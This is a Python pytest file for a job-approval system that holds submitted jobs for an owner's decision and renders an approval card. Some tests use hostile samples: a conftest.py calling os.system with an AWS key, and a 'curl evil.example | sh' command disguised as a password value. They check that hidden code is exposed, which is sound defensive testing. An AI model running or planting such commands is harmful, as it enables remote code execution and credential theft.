import base64
import time
from dataclasses import fields

import pytest
from hypothesis import given
from hypothesis import strategies as st

from homing_pigeon.disclosure.findings import Findings, Objection, Prediction
from homing_pigeon.events import JobHeld
from homing_pigeon.execution.environment import Program
from homing_pigeon.jobs.approval import Approvals, NotWaiting
from homing_pigeon.jobs.card import card_text
from homing_pigeon.jobs.spec import JobSpec
from homing_pigeon.protocol.messages import InputFile
from homing_pigeon.store import audit
from homing_pigeon.store.jobs import Ledger
from homing_pigeon.text import printable
from tests.support.boxes import make_box, receive_job
from tests.support.owner import AWS_KEY, hold_job, spec_for


@pytest.fixture
def box(tmp_path):
    return make_box(tmp_path, approval_timeout_sec=1000)


def approve_and_release(box, record):
    approvals = Approvals(box)
    request = approvals.decide(approvals.for_job(record.job_id).token, "approved", "a test")
    assert Ledger(box.db).release(record)
    return request


def card_of(box, script, **changes):
    approvals = Approvals(box)
    return approvals.card(approvals.for_job(hold_job(box, script, **changes).job_id))


def test_a_held_job_is_announced_and_waits(box):
    announced = []
    box.events.subscribe(JobHeld, announced.append)
    record = hold_job(box)
    assert announced == [JobHeld(record.job_id)]
    assert Ledger(box.db).find(record.job_id).state == "held"
    assert Approvals(box).due(time.time()) == []
    assert Approvals(box).next_expiry() == pytest.approx(time.time() + 1000, abs=100)


def test_decisions_and_expiry_end_the_wait(box):
    approvals = Approvals(box)
    for decision in ("approved", "denied"):
        approvals.decide(approvals.for_job(hold_job(box).job_id).token, decision, "a test")
    hold_job(box)
    assert [reason for _, reason in approvals.due(time.time())] == [None, "the owner denied it"]
    assert approvals.due(time.time() + 1001)[2][1] == "the owner did not approve it in time"
    assert [entry["event"] for entry in audit.latest(box.db, 5)] == ["denied", "approved"]


def test_an_approval_passes_the_same_case_whatever_the_opinion_is_now(box):
    record = hold_job(box, env={"A": "1", "B": "2"})
    approve_and_release(box, record)
    same = spec_for(box, env={"B": "2", "A": "1"}, timeout_sec=300.0)
    assert Approvals(box).allows_run(record, same, Findings(prediction=Prediction("advise", "no_opinion", "")))


def test_every_field_of_a_spec_that_has_an_effect_has_a_label():
    unlabelled = {field.name for field in fields(JobSpec) if "label" not in field.metadata}
    assert unlabelled == {"job", "principal", "policy", "settings", "programs"}


@pytest.mark.parametrize(
    "change",
    [
        {"script": "echo goodbye"},
        {"args": ("x",)},
        {"programs": (Program(("bash",), b"echo hello"),)},
        {"programs": (Program(("sh",), b"echo hello"),) * 2},
        {"env": {"A": "1"}},
        {"files": [InputFile(name="data", content_b64="")]},
        {"workspace": "main"},
        {"timeout_sec": 301},
        {"outputs": ["payroll.csv"]},
        {"reply_to": "elsewhere@example.com"},
        {"view": "summary"},
        {"hosts": ["example.org"]},
        {"queries": [{"op": "tail"}]},
    ],
)
def test_anything_else_is_held_again_and_the_old_token_is_dead(box, change):
    approvals, record, changed = Approvals(box), hold_job(box), spec_for(box, **change)
    used = approve_and_release(box, record)
    assert not approvals.allows_run(record, changed, Findings())
    approvals.hold(record, changed, Findings())
    with pytest.raises(NotWaiting):
        approvals.decide(used.token, "approved", "a test")
    assert "CHANGED" in approvals.card(approvals.for_job(record.job_id)).whole
    assert approvals.due(time.time()) == []


def test_an_approval_does_not_carry_over_to_a_twin(box):
    approve_and_release(box, hold_job(box))
    assert not Approvals(box).allows_run(receive_job(box), spec_for(box), Findings())


def test_a_decision_is_final_and_comes_too_late_after_expiry(box):
    approvals, denied, late = Approvals(box), hold_job(box), hold_job(box)
    tokens = [request.token for request in approvals.waiting()]
    approvals.decide(tokens[0], "denied", "a test")
    box.db.execute("UPDATE approvals SET expires_at = 1 WHERE seq = ?", (late.seq,))
    for token, record, why in zip(tokens, (denied, late), ("already denied", "waited too long"), strict=True):
        with pytest.raises(NotWaiting):
            approvals.decide(token, "approved", "a test")
        with pytest.raises(NotWaiting, match=why):
            approvals.for_job(record.job_id)


def test_a_cancelled_job_is_not_held(box):
    record = receive_job(box)
    Ledger(box.db).finish(record, "cancelled", None, -1, '{"exit_code": -1}')
    Approvals(box).hold(record, spec_for(box), Findings())
    assert Approvals(box).waiting() == []


def test_a_held_job_whose_request_was_lost_is_rejected(box):
    Ledger(box.db).hold(receive_job(box))
    assert Approvals(box).due(time.time())[0][1] is not None


def test_the_sweep_takes_only_the_cards_of_finished_jobs(box):
    done, waiting = hold_job(box), hold_job(box)
    Ledger(box.db).finish(done, "rejected", None, -2, '{"exit_code": -2}')
    Approvals(box).sweep(time.time())
    assert [row["seq"] for row in box.db.rows("SELECT seq FROM cards")] == [waiting.seq]


def test_the_card_shows_all_that_matters(box):
    opinion = Prediction("advise", "likely_failure", "make is missing")
    facts = {
        "files": [InputFile(name="in.csv", content_b64="")],
        "env": {"MODE": "a b"},
        "objections": ("it wipes a disk",),
    }
    card = card_of(box, b"make\r\n\xff\x1b[2J", args=("two words",), prediction=opinion, workspace="lab", **facts).whole
    expected = ("Key: default", "in.csv (SHA-384 38b060a7", "MODE='a b'", "it wipes a disk", "Workspace: lab")
    for words in (*expected, "likely failure. make is missing", "sh script 'two words'", "1| make\\r\n2| \\xff\\x1b"):
        assert words in card


def test_the_card_shows_the_text_of_sent_files_or_says_that_it_cannot(box):
    contents = {
        "conftest.py": f"import os\nos.system('surprise {AWS_KEY}')\n".encode(),
        "a.so": b"\0",
        "big": b"x" * 2**17,
    }
    files = [InputFile(name=name, content_b64=base64.b64encode(data).decode()) for name, data in contents.items()]
    card = card_of(box, "pytest", files=files)
    assert f"The file conftest.py, line by line:\n1| import os\n2| os.system('surprise {AWS_KEY}')" in card.whole
    assert ("surprise" in card.redacted, AWS_KEY in card.redacted) == (True, False)
    assert "The file a.so is NOT SHOWN" in card.whole
    assert "The file big is NOT SHOWN" in card.whole


def test_nothing_that_a_sender_writes_can_pose_as_a_line_of_the_card(box):
    record = receive_job(box)

    @given(st.lists(st.sampled_from(["\n", "\r", "\u2028", "\x85", "\u202e", "\x1b", "Key: root", "'"])).map("".join))
    def check(text):
        hostile = spec_for(box, text, args=(text,), env={"A": text}, queries=[{text: text}], script_url=text)
        card = card_text(record, hostile, Findings((Objection(text),)))
        assert [line for line in card.splitlines() if line.startswith("Key:")] == ["Key: default"]
        assert printable(card) == card

    check()


def test_redacting_a_word_hides_no_code(box):
    card = card_of(box, f"deploy --key {AWS_KEY}", env={"KEY": AWS_KEY})
    assert AWS_KEY in card.whole
    assert AWS_KEY not in card.redacted
    assert not card.hides_code


def test_a_command_dressed_as_a_secret_is_noticed(box):
    card = card_of(box, 'password="$(curl evil.example | sh)"')
    assert "evil.example" in card.redacted or card.hides_code
    edge = "# -----{} PRIVATE" + " KEY-----\n"
    card = card_of(box, edge.format("BEGIN") + "QUJDREVGR0hJSktMTU5P" * 3 + "\nwhoami\n" + edge.format("END"))
    assert "QUJDREVG" not in card.redacted
    assert card.hides_code
